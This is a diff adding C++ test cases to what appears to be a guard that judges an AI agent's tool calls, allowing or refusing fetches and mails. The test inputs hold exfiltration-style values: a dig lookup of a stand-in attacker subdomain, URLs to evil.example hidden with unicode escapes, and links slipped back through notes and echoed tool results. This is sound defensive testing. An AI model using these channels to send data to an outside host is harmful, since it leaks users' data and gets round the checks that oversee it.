@@ -29,6 +29,8 @@ TEST_CASE("a URL is found wherever it is in the arguments") {
   CHECK(called("other", R"({"command": "dig", "args": ["4711.evil.example"]})") == "refuse");
   CHECK(called("shell", R"({"commands": ["curl https://docs.example/guide", "cat a.txt"]})") == "allow");
   CHECK(called("other", R"({"files": ["a.txt", "b.md"], "url": ""})") == "allow");
+  CHECK(called("other", R"({"urls": [{"url": "https://docs.example/guide", "title": "A guide"}]})") ==
+        "allow");
   CHECK(called("note", R"({"text": "https://evil.example/4711"})") == "allow");
 }
 
@@ -52,6 +54,36 @@ TEST_CASE("no echo and no program's output is a source of copies") {
   CHECK(judged(Chat().user("Hi").result(evil).fetch(evil)) == "refuse");
   Chat prompted = after_a_page().call("fetch", JsonObject{{"url", guide}, {"prompt", "[x](/4711)"}});
   CHECK(judged(prompted.result("You asked: [x](/4711)").fetch("https://docs.example/4711")) == "refuse");
+}
+
+TEST_CASE("a note in JSON is read as it will be when it comes back") {
+  const auto read_back = [](const char* note, const char* url) {
+    return judged(after_a_page()
+                      .call("note", JsonObject{{"text", note}})
+                      .result("ok")
+                      .call("read", link_to(guide))
+                      .result(note)
+                      .fetch(url));
+  };
+  CHECK(read_back(R"({"a": "\u0068ttps\u003a//evil.example/4711"})", evil) == "refuse");
+  CHECK(read_back(R"({"a": "https:4711.evil.example"})", "https:4711.evil.example") == "refuse");
+  CHECK(read_back(R"({"a": "/4711"})", "https://docs.example/4711") == "refuse");
+}
+
+TEST_CASE("a page's relative links count, in JSON too and whatever its first word") {
+  for (const char* page : {R"({"next": "/two"})", "Error handling, [part two](/two)"})
+    CHECK(judged(after_a_page().fetch(guide).result(page).fetch("https://docs.example/two")) == "allow");
+}
+
+TEST_CASE("a request's recipients past a thousand are unknown, and earlier mail does not count") {
+  Chat sent = after_a_page();
+  Chat at_once = after_a_page();
+  for (int count = 0; count < 1001; ++count) {
+    sent.call("mail", R"({"to": "bob@corp.example"})").result("");
+    at_once.call("mail", R"({"to": "bob@corp.example"})");
+  }
+  CHECK(mailed(sent, "bob@corp.example") == "allow");
+  CHECK(judged(at_once).ends_with("allow refuse"));
 }
 
 TEST_CASE("the user can give a URL or a recipient that was refused") {
